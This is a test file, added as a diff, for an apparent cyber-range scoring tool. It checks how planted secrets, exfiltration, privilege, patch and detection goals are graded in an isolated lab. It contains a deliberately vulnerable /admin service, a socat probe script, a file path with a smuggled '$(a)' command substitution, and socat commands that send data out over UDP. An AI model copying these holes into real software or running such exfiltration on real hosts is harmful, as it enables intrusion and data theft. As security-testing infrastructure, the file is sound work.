@@ -1,0 +1,354 @@
+import { globSync, readFileSync, statSync } from 'node:fs';
+import { join } from 'node:path';
+import { beforeAll, describe, expect, test, vi } from 'vitest';
+import { cliJson, engine, home, host, lab } from '../../app/testing/harness.ts';
+import { toYaml } from '../definition/range-spec.ts';
+import { sha256 } from '../evidence/chain.ts';
+import { instant } from '../evidence/clock.ts';
+import { LABEL } from '../runtime/labels.ts';
+import { judgeServer } from './testing/judge-server.ts';
+import { bootForPlay, outcomes } from './testing/play.ts';
+
+// Answers a probe, or with whatever /srv/page holds.
+const SERVICE = `read -r _ target _
+while read -r line && [ \${#line} -gt 1 ]; do :; done
+printf 'HTTP/1.0 200 OK\\r\\n\\r\\n'
+case $target in
+  /probe*) printf %s "\${target#*nonce=}" | sha256sum ;;
+  /admin) cat /srv/hole ;;
+  *) cat /srv/page ;;
+esac`;
+
+const NOTE_TYPE = `import type { GoalType } from 'range-studio';
+import { reversed } from './lib/text.ts';
+export default {
+  kind: 'submitted',
+  assurance: 'introspected',
+  keys: (z) => ({ host: z.string(), path: z.string().default('/root/note') }),
+  setup: ({ keys, plant }) => plant(keys),
+  gather: ({ keys, evidence }) => evidence.lines('exec/' + keys.host),
+  compare: ({ state, gathered, submission }) => ({
+    achieved: submission === reversed(state) && gathered.some(({ comm }) => comm === 'sleep'),
+    reason: 'Wanted ' + state,
+  }),
+} satisfies GoalType;`;
+
+const probed = { host: 'box', window_s: 1 };
+const files = {
+  'challenges.yaml': toYaml({
+    challenges: [
+      { id: 'up', prompt: 'Go.', goals: [{ id: 'up', type: 'availability', port: 80, ...probed }] },
+    ],
+  }),
+  'collectors.yaml': toYaml({
+    collectors: [{ name: 'log', guest: 'box', source: { kind: 'file', path: '/srv/log' } }],
+  }),
+  'exploits/admin.sh':
+    "#!/bin/bash\r\n[[ $(printf 'GET /admin x\\n\\n' | socat -t 5 - TCP:10.9.0.10:80) = *open* ]]\r\n",
+  'exploits/hopeless.sh': 'exit 1',
+  'exploits/broken.sh': 'no-such-program',
+  'goals/note.ts': NOTE_TYPE,
+  'goals/lib/text.ts': "export const reversed = (text: string) => [...text].reverse().join('');",
+};
+
+let play: Awaited<ReturnType<typeof bootForPlay>>;
+const secrets: string[] = [];
+
+beforeAll(async () => {
+  const spec = lab('goals', {
+    variables: { port: { type: 'port', default: 2323 } },
+    hosts: [host('box', 'lab')],
+  });
+  play = await bootForPlay(spec, files);
+  await play.sh(
+    'box',
+    `cat >/srv/serve <<'END'\n${SERVICE}\nEND
+    echo open >/srv/hole; echo welcome >/srv/page; echo ' 42 ' >/srv/answer; echo booted >/srv/log
+    setsid socat TCP-LISTEN:80,fork,reuseaddr 'EXEC:sh /srv/serve' >/dev/null 2>&1 &
+    until socat -u /dev/null TCP:127.0.0.1:80 2>/dev/null; do sleep 0.05; done`,
+  );
+});
+
+async function steal(path: string, user?: string) {
+  const secret = await play.sh('box', `cat ${path}`, user);
+  expect(secret).toMatch(/^[0-9a-f]{32}$/);
+  secrets.push(secret);
+  return secret;
+}
+
+const recorded = (stream: string) =>
+  globSync(join(play.run.evidence, 'chunks/driver', stream, '*.bin'))
+    .sort()
+    .flatMap((file) => readFileSync(file, 'utf8').trim().split('\n'))
+    .map((line) => JSON.parse(line));
+
+/** For a goal whose service is down, since only those probes are written at once. */
+async function probesOf(goal: string, count: number) {
+  await expect
+    .poll(() => recorded(`probe/${goal}`).length, { timeout: 60_000 })
+    .toBeGreaterThanOrEqual(count);
+}
+
+describe('submitted goals', () => {
+  const onBox = (id, type, keys) => ({ id, type, host: 'box', ...keys });
+  const goals = [
+    onBox('flag', 'flag', { path: "/srv/it's $(a) flag", owner: 'nobody' }),
+    onBox('loot', 'exfiltrate', { path: '/srv/loot', segment: 'lab' }),
+    onBox('run', 'execute', { service_user: 'daemon', token_path: '/srv/token' }),
+    onBox('control', 'control', { principal: 'bin', secret_path: '/srv/control' }),
+    onBox('root', 'privilege', { principal: 'root', secret_path: '/root/secret' }),
+    onBox('file', 'answer', { path: '/srv/answer' }),
+    { id: 'literal', type: 'answer', value: 'Blue' },
+    { id: 'drawn', type: 'answer', variable: 'port' },
+  ];
+  goals[2].beacon_segment = 'lab';
+  const all = (word) => Object.fromEntries(goals.map(({ id }) => [id, word]));
+  const stealAll = async () => ({
+    flag: await steal('/srv/it*', 'nobody'),
+    loot: `before ${await steal('/srv/loot', 'nobody')} after`,
+    run: await steal('/srv/token', 'daemon'),
+    control: await steal('/srv/control', 'bin'),
+    root: ` ${await steal('/root/secret')}\n`,
+  });
+  let earlier: object;
+
+  test('the right values achieve them, and a packet from the host corroborates', async () => {
+    const session = await play.start(goals, { draws: { port: 4000 } });
+    expect(await play.sh('box', 'stat -c "%U %a" /srv/it* /srv/loot /srv/token')).toBe(
+      'nobody 600\nroot 644\ndaemon 600',
+    );
+    earlier = await stealAll();
+    // The token leaves the host. The loot is only sent back to it, by the attacker.
+    await play.sh('box', 'socat -u /srv/token UDP-SENDTO:10.9.0.1:9');
+    const { channel } = play.range.guest('attacker');
+    const input = Buffer.from(earlier.loot);
+    // Its "port unreachable" would quote the datagram, and so send the loot from the host after all.
+    await play.sh(
+      'box',
+      `echo 'table t { chain c { type filter hook input priority 0; udp dport 9 drop; }; }' | nft -f -`,
+    );
+    await channel.run(['socat', '-u', '-', 'UDP-SENDTO:10.9.0.10:9'], { input }, () => {});
+
+    await play.sh('box', 'echo 0 >/srv/answer');
+
+    expect((await session.submit('root', earlier.flag)).outcome).toBe('not-achieved');
+    const values = { ...earlier, file: '42', literal: 'Blue', drawn: '4000' };
+    const replies = [];
+    for (const [goal, value] of Object.entries(values)) {
+      replies.push(await session.submit(goal, value));
+    }
+    expect(replies.map(({ done }) => done)).toEqual([...Array(7).fill(false), true]);
+    const result = await session.score();
+    expect(result).toMatchObject({ score: 1, validity: 'valid', achieved_count: 8 });
+    expect(result.goals.run).toMatchObject({
+      corroborated: true,
+      packet: { segment: 'lab', src: '10.9.0.10', dst: '10.9.0.1' },
+    });
+    expect([result.goals.loot.corroborated, result.goals.flag.corroborated]).toEqual([false, null]);
+    expect(result.corroboration.verdicts).toEqual({ run: 'confirmed' });
+    expect(await session.score()).toBe(result);
+    expect((await session.submit('flag', 'late')).outcome).toBe('closed');
+    await session.close();
+    expect(await play.sh('box', 'ls /srv /root | grep -cE "flag|loot|token|secret" || true')).toBe(
+      '0',
+    );
+  });
+
+  test("an earlier run's secrets fail, and so does a ninth guess", async () => {
+    const session = await play.start(goals, { draws: { port: 4001 } });
+    const stale = { ...earlier, file: '42', literal: 'blue', drawn: '2323' };
+    for (const [goal, value] of Object.entries(stale)) await session.submit(goal, value);
+    for (const guess of 'aabcdefg') await session.submit('root', guess);
+    expect((await session.submit('root', await steal('/root/secret'))).outcome).toBe('dropped');
+    expect((await session.submit('nope', 'x')).outcome).toBe('unknown-goal');
+    const result = await session.score();
+    expect(outcomes(result)).toEqual(all('failed'));
+    expect(result).toMatchObject({ score: 0, validity: 'valid', candidates_dropped: { root: 1 } });
+    // They are worth nothing now, so the record may show them as the wrong values that they are.
+    secrets.splice(0, 5);
+  });
+
+  test.each([
+    [{ path: '/srv/page' }, 'it already exists'],
+    [{ path: '/nowhere/flag' }, 'its folder does not exist'],
+    [{ path: '/srv/flag', owner: 'ghost' }, 'there is no user "ghost"'],
+  ])('a plant at %j is refused, and takes the others back', async (keys, cause) => {
+    const starting = play.start([goals[1], onBox('bad', 'flag', keys)]);
+    await expect(starting).rejects.toMatchObject({
+      code: 'plant-failed',
+      message: expect.stringContaining(cause),
+    });
+    expect(await play.sh('box', 'cat /srv/page /srv/loot /srv/flag 2>/dev/null || true')).toBe(
+      'welcome',
+    );
+  });
+
+  test('a judge grades at the end, sees no secret, and is left out of a proof', async () => {
+    const requests = await judgeServer((text) => `GRADE: ${text.includes('thorough') ? 0.9 : 0.2}`);
+    const judged = ['good', 'poor'].map((id) => ({ id, type: 'judge', rubric: 'Depth.' }));
+    const session = await play.start([goals[4], ...judged], { feedback: false });
+    const secret = await steal('/root/secret');
+    expect(await session.submit('root', secret)).toMatchObject({ outcome: 'recorded', goals: [] });
+    expect((await session.submit('good', `A thorough report: ${secret}`)).outcome).toBe('recorded');
+    await session.submit('poor', 'Hm.');
+    expect(requests).toEqual([]);
+    const result = await session.score();
+    expect(outcomes(result)).toEqual({ root: 'achieved', good: 'achieved', poor: 'failed' });
+    expect(result.score).toBeCloseTo(0.75 + 0.125 + 0.125 * 0.2);
+    expect(JSON.stringify(requests)).toContain('A thorough report: [secret]');
+
+    vi.unstubAllEnvs();
+    const proof = await play.start([goals[6], ...judged], { exemptJudges: true });
+    await proof.submit('literal', 'Blue');
+    expect(await proof.score()).toMatchObject({ score: 1, judge_exempt: ['good', 'poor'] });
+  });
+
+  test('a custom type plants and reads the record, and the poller latches it', async () => {
+    vi.stubEnv('RANGE_STUDIO_POLL_S', '0.1');
+    const session = await play.start([
+      onBox('note', 'note'),
+      onBox('other', 'note', { path: '/root/other' }),
+    ]);
+    vi.unstubAllEnvs();
+    const value = [...(await steal('/root/note'))].reverse().join('');
+    await steal('/root/other');
+    expect((await session.submit('note', value)).outcome).toBe('not-achieved');
+    await session.submit('other', value);
+    await play.sh('box', 'sleep 0.5');
+    await expect.poll(() => session.board().goals[0].status, { timeout: 60_000 }).toBe('achieved');
+    const result = await session.score();
+    expect(outcomes(result)).toEqual({ note: 'achieved', other: 'failed' });
+    expect(result.goals.other).toMatchObject({
+      assurance: 'introspected',
+      reason: 'Wanted [secret]',
+    });
+  });
+});
+
+describe('observed goals', () => {
+  const severity = { pattern: 'level=(\\w+)', levels: ['info', 'err'], floor: 'err' };
+  const observed = (run: string) =>
+    [
+      { id: 'up', type: 'availability', port: 80, ...probed },
+      { id: 'not-up', type: 'availability', port: 81, ...probed },
+      { id: 'down', type: 'degrade', port: 81, ...probed },
+      { id: 'not-down', type: 'degrade', port: 80, ...probed },
+      { id: 'defaced', type: 'tamper', host: 'box', location: '80/index.html' },
+      { id: 'patched', type: 'patch', host: 'box', port: 80, exploit: 'admin' },
+      { id: 'seen', type: 'detection', collector: 'log', signal: '(?i)^level=err DENIED$' },
+      { id: 'unseen', type: 'detection', collector: 'log', signal: 'denied', stealth: true },
+      { id: 'quiet', type: 'evade', collector: 'log', severity, threshold: 0, zero_at: 4 },
+      { id: 'native', type: 'lotl', host: 'box', forbid: ['nmap', 'sleep'] },
+    ].map((goal) => ({ ...goal, id: `${run}.${goal.id}` }));
+  const outcomesOf = (result) =>
+    Object.fromEntries(Object.entries(outcomes(result)).map(([id, word]) => [id.slice(2), word]));
+
+  test('a noisy player defaces the page and patches nothing', async () => {
+    const session = await play.start(observed('a'));
+    expect((await session.submit('a.up', 'x')).outcome).toBe('observed-goal');
+    const value = await play.sh('attacker', 'cat /tmp/goal-a.defaced-target', 'nobody');
+    await play.sh('box', `echo ${value} >/srv/page; echo level=err denied >>/srv/log; sleep 0.5`);
+    // The prober's own address answers nothing.
+    const scan = 'busybox ping -c1 -W1 10.9.0.254 >/dev/null || echo silent; ip neigh';
+    expect(await play.sh('attacker', scan)).toMatch(/^silent[\s\S]*10.9.0.254.* 02:50:/);
+    await probesOf('a.down', recorded('probe/a.down').length + 2);
+    const result = await session.score();
+    expect(outcomesOf(result)).toEqual({
+      ...{ up: 'achieved', 'not-up': 'failed', down: 'achieved', 'not-down': 'failed' },
+      ...{ defaced: 'achieved', patched: 'failed', seen: 'achieved', unseen: 'failed' },
+      ...{ quiet: 'failed', native: 'failed' },
+    });
+    expect(result).toMatchObject({ validity: 'valid', goals: { 'a.quiet': { partial: 0.75 } } });
+    expect(recorded('probe/a.up')[0]).toMatchObject({ status: 'ok', http: 200 });
+    expect(recorded('probe/a.down')[0]).toMatchObject({ error: 'Connection refused' });
+  });
+
+  test('a quiet player patches, and is not blamed for the one before', async () => {
+    const patch = { type: 'patch', host: 'box' };
+    const session = await play.start([
+      ...observed('b').slice(4),
+      { id: 'b.killed', ...patch, port: 81, exploit: 'hopeless' },
+      { id: 'b.unrun', ...patch, port: 80, exploit: 'broken' },
+      { id: 'b.brief', type: 'availability', host: 'box', port: 80, window_s: 3600 },
+    ]);
+    await play.sh('box', 'echo closed >/srv/hole; echo level=info fine >>/srv/log');
+    expect(outcomesOf(await session.score())).toEqual({
+      ...{ defaced: 'failed', patched: 'achieved', seen: 'failed', unseen: 'achieved' },
+      ...{ quiet: 'achieved', native: 'achieved' },
+      ...{ killed: 'failed', unrun: 'indeterminate', brief: 'indeterminate' },
+    });
+  });
+
+  test('hijack refuses a container by name', async () => {
+    const starting = play.start([{ id: 'h', type: 'hijack', host: 'box', service: 'socat' }]);
+    await expect(starting).rejects.toMatchObject({
+      code: 'goal-needs-vm',
+      details: { guest: 'box' },
+    });
+  });
+
+  test('a gap gives indeterminate, never a pass or a failure', async () => {
+    const session = await play.start([
+      ...observed('c'),
+      { id: 'c.loot', type: 'exfiltrate', host: 'box', path: '/srv/loot', segment: 'lab' },
+    ]);
+    await probesOf('c.down', 2);
+    const kill = async (role: string) => {
+      const label = [`${LABEL.run}=${play.run.id}`, `${LABEL.role}=${role}`];
+      const [{ Id }] = await engine.docker.listContainers({ filters: { label } });
+      await engine.docker.getContainer(Id).kill();
+    };
+    await Promise.all([kill('prober'), kill('capture')]);
+    await play.sh('box', ': >/srv/log');
+    play.recorder.driver.gap('exec/box', 'exec-subscriber-loss', instant());
+    await session.submit('c.loot', await steal('/srv/loot'));
+    await expect.poll(() => play.events.some(({ code }) => code === 'prober-dead')).toBe(true);
+    const result = await session.score();
+    const { loot, ...others } = outcomesOf(result);
+    expect(Object.values(others)).toEqual(Array(10).fill('indeterminate'));
+    expect([loot, result.validity]).toEqual(['achieved', 'indeterminate']);
+    expect(result.corroboration).toMatchObject({
+      incomplete: true,
+      verdicts: { 'c.loot': 'unverifiable' },
+    });
+  });
+});
+
+test('no secret is in any argv, log, event or stream but the packets that carried it', async () => {
+  const session = await play.start([{ id: 'last', type: 'flag', host: 'box', path: '/srv/last' }]);
+  const secret = await steal('/srv/last');
+  await session.submit(secret, secret);
+  await session.submit('last', `It is ${secret.toUpperCase()}`);
+  await session.submit('last', secret);
+  await session.score();
+  await session.close();
+  await play.job.stop();
+
+  const kept = globSync(join(home, '**/*'))
+    .filter((file) => statSync(file).isFile() && !file.includes('/pcap/'))
+    .map((file) => readFileSync(file, 'latin1'));
+  const everything = [...kept, JSON.stringify(play.events), JSON.stringify(process.env)].join('\n');
+  expect(everything).toContain(sha256(secret));
+  expect(recorded('exec/box').some(({ argv }) => argv.includes('/srv/last'))).toBe(true);
+  expect(secrets.length).toBeGreaterThan(4);
+  expect(secrets.filter((one) => everything.toLowerCase().includes(one))).toEqual([]);
+
+  const { containment } = await cliJson('receipt', play.run.evidence, '--unsigned');
+  expect(containment).toMatchObject({ violations: [], doubts: [] });
+
+  const plant = { goal: 'last', guest: 'box', path: '/srv/last', sha256: sha256(secret), size: 32 };
+  expect(recorded('plants').slice(-2)).toMatchObject([
+    { event: 'planted', ...plant },
+    { event: 'unwound', reason: 'finished', ...plant },
+  ]);
+  expect(recorded('submissions').slice(-3)).toMatchObject([
+    { goal: '[secret]', outcome: 'unknown-goal' },
+    { goal: 'last', outcome: 'not-achieved', text: 'It is [secret]' },
+    { goal: 'last', outcome: 'achieved', sha256: sha256(secret) },
+  ]);
+  expect(recorded('challenge').slice(-3)).toMatchObject([
+    { event: 'started', version: 1, goals: [{ id: 'last', host: 'box' }] },
+    { event: 'achieved', goal: 'last', at: expect.any(Number) },
+    { event: 'scored', result: { score: 1 } },
+  ]);
+});
